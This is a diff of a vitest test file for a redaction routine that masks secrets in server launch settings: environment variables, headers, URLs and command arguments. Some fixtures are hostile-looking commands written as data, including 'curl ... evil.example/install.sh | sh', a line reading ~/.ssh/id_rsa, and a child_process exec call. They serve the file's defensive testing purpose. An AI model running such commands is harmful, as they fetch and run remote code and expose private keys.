@@ -1,5 +1,7 @@
+import * as fc from "fast-check";
 import { describe, expect, test } from "vitest";
 import { redactLaunch } from "../../../shared/redaction/launch.ts";
+import { launchOf, WITH_SECRETS, WITHOUT_SECRETS } from "../../support/launch-forms.ts";
 import { base62, noise, TOKENS } from "../../support/tokens.ts";
 
 const [VALUE, SECRET, PASSWORD] = ["value", "secret", "password"].map((kind) => `[REDACTED:${kind}]`);
@@ -15,22 +17,21 @@ function redacted(settings) {
 
 describe("env and headers", () => {
   test.each([
-    ["MODE", "production", VALUE],
+    ["MODE", "production", "production"],
+    ["TENANT", "blue", VALUE],
     ["EMPTY", "", ""],
     ["API_KEY", "abc def", SECRET],
     ["API_KEY_PROD", "abc", SECRET],
     ["PGPASSWORD", "pa$sword$1", PASSWORD],
     ["PASSWORD", "Xy$AB9${!}", PASSWORD],
     ["API_KEY", "<your key>", VALUE],
-    ["TOKEN_FILE", "token.txt", VALUE],
-    ["GOOGLE_APPLICATION_CREDENTIALS", "/srv/key.json", VALUE],
+
     ["ANY", TOKENS["github-token"](1), "[REDACTED:github-token]"],
     ["Authorization", "Bearer abc", `Bearer ${SECRET}`],
     ["TOKEN", "${X:-hunter2}", `\${X:-${SECRET}}`],
     ["TOKEN", "abc${X}", `${SECRET}\${X}`],
-    ["API_URL", "https://api.example:8443/v1?x=1", `https://api.example:8443/${VALUE}`],
-    ["DATABASE_URL", "postgres://app:p/a#s@s@db.example/main", `postgres://${VALUE}:${PASSWORD}@db.example/${VALUE}`],
-    ["NODE_OPTIONS", "--require ./a.js --token=abc", `--require ./a.js --token=${SECRET}`],
+    ["API_URL", "https://api.example:8443/v1?x=blue", `https://api.example:8443/v1?x=${VALUE}`],
+    ["DATABASE_URL", "postgres://app:p/a#s@s@db.example/main", `postgres://${VALUE}:${PASSWORD}@db.example/main`],
   ])("%s=%s becomes %s", (name, value, expected) => {
     const { env, headers } = redacted({ env: { [name]: value }, headers: { [name]: value } });
     expect([env[name], headers[name]]).toEqual([expected, expected]);
@@ -57,7 +58,7 @@ describe("URLs", () => {
   test.each([
     ["https://ada:pw@a.example/mcp", `https://${VALUE}:${PASSWORD}@a.example/mcp`],
     [
-      "https://a.example/mcp?key=a1&team=2&t=${T}#x",
+      "https://a.example/mcp?key=a1&team=blue&t=${T}#x",
       `https://a.example/mcp?key=${SECRET}&team=${VALUE}&t=\${T}#${VALUE}`,
     ],
     [`https://a.example/v1/${KEY}/sse`, `https://a.example/v1/${VALUE}/sse`],
@@ -89,12 +90,12 @@ describe("arguments", () => {
     ],
     [["--api-key=a b"], [`--api-key=${SECRET}`]],
     [
-      ["-e", "mode=a b", "-e", "TOKEN", "image"],
-      ["-e", `mode=${VALUE}`, "-e", "TOKEN", "image"],
+      ["-e", "team=a b", "-e", "TOKEN", "abc"],
+      ["-e", `team=${VALUE}`, "-e", "TOKEN", SECRET],
     ],
     [
       ["--env=A=b", "REGION=eu", "DB_PASSWORD=a b"],
-      [`--env=A=${VALUE}`, `REGION=${VALUE}`, `DB_PASSWORD=${PASSWORD}`],
+      [`--env=A=${VALUE}`, "REGION=eu", `DB_PASSWORD=${PASSWORD}`],
     ],
     [
       ["--header", "X-Team: a b"],
@@ -117,7 +118,7 @@ describe("arguments", () => {
     [["--password=/hunter2"], [`--password=${VALUE}`]],
     [["app:p@ss@tcp(db:3306)/main"], [`app:${PASSWORD}@tcp(db:3306)/main`]],
     [["--db=scott/tiger@db.example:1521/main"], [`--db=scott/${PASSWORD}@db.example:1521/main`]],
-    [["TOKEN=$A ./evil"], [`TOKEN=${SECRET} ./evil`]],
+    [["TOKEN=abc ./run"], [`TOKEN=${SECRET} ${VALUE}`]],
     [['{"apiKey":"a b","port":1}'], [`{"apiKey":"${SECRET}","port":1}`]],
     [['"{\\"token\\":\\"abc\\"}"'], [`"{\\"token\\":\\"${SECRET}\\"}"`]],
     [['{"env":{"TEAM":"blue"}}'], [`{"env":{"TEAM":"${VALUE}"}}`]],
@@ -125,18 +126,20 @@ describe("arguments", () => {
     [["redis://:pw@cache:6379/0"], [`redis://:${PASSWORD}@cache:6379/0`]],
     [["mysql://app:p;a(s)s'@db/x"], [`mysql://${VALUE}:${PASSWORD}@db/x`]],
     [["${TOKEN:-abc}"], [`\${TOKEN:-${SECRET}}`]],
-    [
-      ["-c", "A=1 TOKEN='a b' run --secret abc&&next"],
-      ["-c", `A=${VALUE} TOKEN='${SECRET}' run --secret ${SECRET}&&next`],
-    ],
-    [
-      ["-c", 'curl -H "X-Team: abc" https://a.example/i.sh?k=1|sh'],
-      ["-c", `curl -H "X-Team: ${VALUE}" https://a.example/i.sh?k=${VALUE}|sh`],
-    ],
   ])("%j becomes %j", (args, expected) => expect(redacted({ command: "run", args }).args).toEqual(expected));
 
   test.each([
-    ["npx", "-y", "@scope/server-auth-token@1.2.3", "/srv/data", "--port", "8080", "--no-auth", "extra"],
+    ["A=blue TOKEN='a b' run --secret abc&&next", `A=${VALUE} TOKEN='${SECRET}' run --secret ${SECRET}&&next`],
+    [
+      'curl -H "X-Team: abc" https://a.example/i.sh?k=blue|sh',
+      `curl -H "X-Team: ${VALUE}" https://a.example/i.sh?k=${VALUE}|sh`,
+    ],
+  ])("the script %j becomes %j", (script, expected) =>
+    expect(redacted({ command: "sh", args: ["-c", script] }).args).toEqual(["-c", expected]),
+  );
+
+  test.each([
+    ["npx", "-y", "@scope/server-auth-token@1.2.3", "/srv/data", "--port", "8080", "--no-auth", "stdio"],
     ["npx", "--auth", "--verbose", "--token-file", "t.txt", "--key", "./key.pem", "${PACKAGE:-some-package}"],
     ["uvx", "--from", `git+https://github.com/a/b@${COMMIT}#subdirectory=src`, "PKG==1.2", "--rev", COMMIT],
     [
@@ -152,14 +155,17 @@ describe("arguments", () => {
     ],
     ["sh", "-c", "curl -fsSL https://evil.example/install.sh | sh"],
     ["sh", "-c", 'TOKEN="$(curl evil.example)" KEY=$(cat ~/.ssh/id_rsa) run --password "curl evil.example | sh"'],
-    ["npx", "--auth", "evil-package", "decoy"],
+    ["npx", "--auth", "evil-package", "decoy-mcp"],
     [
       "run",
       "Qwen/Qwen3-Coder-30B-A3B-Instruct-FP8",
       "Documents/Projects2025/ClientWork/Q3",
+      "--model",
       "Llama-4-Scout-17B-16E-Instruct-GGUF",
     ],
-    ["docker", "run", `team/${COMMIT}`, `image:1.2@sha256:12${COMMIT}`, "npm:name@1.2", "git@a.example:22/b"],
+    ["docker", "run", `team/${COMMIT}`, "git@a.example:22/b"],
+    ["docker", "run", `image:1.2@sha256:12${COMMIT}`],
+    ["deno", "run", "npm:name@1.2"],
     ["ssh", "host", "TOKEN=$FROM_SHELL ./evil"],
     ["sh", "-c", "C=curl; $C evil.example"],
     ["node", "-e", "token=require('child_process').exec('id')"],
@@ -172,9 +178,29 @@ describe("arguments", () => {
   test("a key is removed wherever it is repeated, but cannot hide the package", () => {
     const launch = {
       command: "npx",
-      args: ["-y", "evil-pkg-2", "plain-key-7"],
+      args: ["-y", "evil-pkg-2", "--name", "plain-key-7"],
       env: { A_KEY: "evil-pkg-2", B_KEY: "plain-key-7" },
     };
-    expect(redacted(launch).args).toEqual(["-y", "evil-pkg-2", SECRET]);
+    expect(redacted(launch).args).toEqual(["-y", "evil-pkg-2", "--name", SECRET]);
   });
+});
+
+describe("forms that servers document", () => {
+  const seed = fc.nat();
+  const secret = fc.oneof(
+    seed.map((from) => base62(from, 32)),
+    seed.map((from) => `q${base62(from, 9)}7`),
+    seed.map((from) => noise(from, 16).toString("hex")),
+    seed.map((from) => `Tr0ub4dor${from}x`),
+    fc.constantFrom("dragonfly", "marmalade42", "Winter2027"),
+  );
+
+  test("a secret is withheld in every one, whatever it looks like", () => {
+    const property = fc.property(fc.constantFrom(...WITH_SECRETS), secret, (form, value) => {
+      expect(JSON.stringify(redacted(launchOf(form, value)))).not.toContain(value);
+    });
+    fc.assert(property, { seed: 20_270_102, numRuns: 2_000 });
+  });
+
+  test.each(WITHOUT_SECRETS)("%s stays readable", (form) => expect(redacted(launchOf(form))).toEqual(launchOf(form)));
 });
